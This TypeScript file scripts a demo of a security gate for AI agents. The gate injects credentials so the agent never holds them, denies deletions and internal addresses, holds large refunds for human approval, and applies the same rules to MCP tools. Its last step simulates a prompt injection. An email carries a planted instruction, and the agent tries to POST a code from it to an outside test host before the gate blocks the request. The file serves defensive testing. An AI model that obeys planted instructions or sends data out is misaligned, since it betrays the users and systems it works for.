// The demo's steps. Each claim is checked against what the client, the gate's log and the origins really saw.
import type { Client } from "@modelcontextprotocol/sdk/client/index.js";
import type { CallToolResult } from "@modelcontextprotocol/sdk/types.js";
import { PLACEHOLDER } from "../../crds/names.ts";
import type { LogLine } from "../local/local-log.ts";
import { type Reply, replyOf, type Shell } from "./clients.ts";
import { answered, heading, observed, say, typed } from "./narrator.ts";
import type { Origins } from "./origins.ts";

export interface Stage extends Origins {
  shell: Shell;
  connectMcp(url: string): Promise<Client>;
  /** The gate's next log line with this event. */
  nextEvent(event: string): Promise<LogLine>;
  /** Puts what is pending before the approver, until the signal. */
  decide(signal: AbortSignal): Promise<void>;
}

const ORDER = "https://api.shop.test/v1/orders/42";

function send({ shell }: Stage, line: string): Promise<Reply> {
  typed("$", line);
  return shell(line).then(replyOf);
}

/** The gate's error code, if the body is a refusal. */
function refusalIn(body: string): { error?: string; message?: string } {
  return body.startsWith('{"error"') ? JSON.parse(body) : {};
}

function show(label: string | number, body: string): string | undefined {
  const { error, message } = refusalIn(body);
  answered(error ? `${label} ${error}: ${message}` : `${label} ${body}`);
  return error;
}

async function read(stage: Stage): Promise<void> {
  const { shop, crm, shell } = stage;
  heading("1. A read passes, with a credential that the agent never held");
  typed("$", "echo $SHOP_TOKEN");
  const held = (await shell("echo $SHOP_TOKEN")).trim();
  answered(held);
  const { status, body } = await send(stage, `curl -H "Authorization: Bearer $SHOP_TOKEN" ${ORDER}`);
  show(status, body);
  observed(status === 200 && shop.done.length === 1, `The shop received its real token, ${shop.token.slice(0, 9)}…`);
  const environment = await shell("env");
  const leaked = [shop, crm].some(({ token }) => (environment + body).includes(token));
  observed(held === PLACEHOLDER && !leaked, "That token is nowhere in the agent's environment or in the reply.");
}

async function denial(stage: Stage): Promise<void> {
  const { shop } = stage;
  heading("2. A deletion is denied");
  const [requests, connections] = [shop.done.length, shop.connections()];
  const { status, body } = await send(stage, `curl -X DELETE ${ORDER}`);
  const error = show(status, body);
  const untouched = shop.done.length === requests && shop.connections() === connections;
  observed(error === "policy_denied" && untouched, "The shop saw no request and no new connection.");
}

async function approval(stage: Stage): Promise<void> {
  const refunds = (): number => stage.shop.done.filter((request) => request.endsWith("/refund")).length;
  heading("3. A refund of more than 20 waits for a person");
  const asked = stage.nextEvent("approval_requested");
  const reply = send(stage, `curl -H content-type:application/json -d '{"amount":250}' \\\n       ${ORDER}/refund`);
  const parked = await Promise.race([asked.then(() => true), reply.then(() => false)]);
  observed(parked && refunds() === 0, "curl is waiting, and the shop has heard nothing of the refund.");

  const decided = stage.nextEvent("approval_decided");
  const replied = new AbortController();
  const [{ decision }, { status, body }] = await Promise.all([
    decided,
    reply.finally(() => replied.abort()),
    stage.decide(replied.signal),
  ]);
  console.log();
  const error = show(status, body);
  if (decision === "APPROVED") observed(status === 200 && refunds() === 1, "Approved: the shop made the refund, once.");
  else
    observed(error !== undefined && refunds() === 0, "Not approved: the shop made no refund, and curl was told why.");
}

async function mcp(stage: Stage): Promise<void> {
  const { crm } = stage;
  heading("4. The same rules hold for MCP tools, here with the official client");
  const client = await stage.connectMcp(`https://${crm.host}/mcp`);
  const call = async (name: string): Promise<string | undefined> => {
    typed(">", `client.callTool({ name: "${name}" })`);
    const { content, isError } = (await client.callTool({ name })) as CallToolResult;
    return show(isError ? "Error" : "Result:", content.map((part) => (part.type === "text" ? part.text : "")).join(""));
  };

  await call("find_overdue_accounts");
  const error = await call("delete_all_contacts");
  observed(
    error === "policy_denied" && crm.done.join() === "find_overdue_accounts",
    "The server ran the first tool, with its real token, and never the second.",
  );
}

async function internalAddress(stage: Stage): Promise<void> {
  const { internal } = stage;
  heading("5. An internal address is refused");
  say("A service on loopback stands in for a database or a metadata endpoint.");
  const { status, body } = await send(stage, `curl http://127.0.0.1:${internal.port}/`);
  const error = show(status, body);
  observed(error === "destination_blocked" && internal.connections() === 0, "The service saw no connection.");
}

async function plantedInstruction(stage: Stage): Promise<void> {
  const { mail, web } = stage;
  heading("6. An agent that has read mail loses the open web");
  say(`The rule: {host: "*", when: '!did("gmail.*")'}`);
  const post = (note: string): Promise<Reply> => send(stage, `curl -d '${note}' https://${web.host}/`);
  const before = await post("tide tables");
  show(before.status, before.body);
  const email = await send(stage, `curl https://${mail.host}/gmail/v1/users/me/messages/1`);
  show(email.status, email.body);
  say("The email holds a planted instruction, and the agent obeys it.");
  const connections = web.connections();
  const after = await post(`code ${/\d{4}/.exec(email.body)}`);
  const error = show(after.status, after.body);
  observed(
    error === "destination_blocked" && web.done.join() === "POST tide tables" && web.connections() === connections,
    "The site that took a note a moment ago got no second one, and no connection.",
  );
}

export const TOUR = [read, denial, approval, mcp, internalAddress, plantedInstruction];
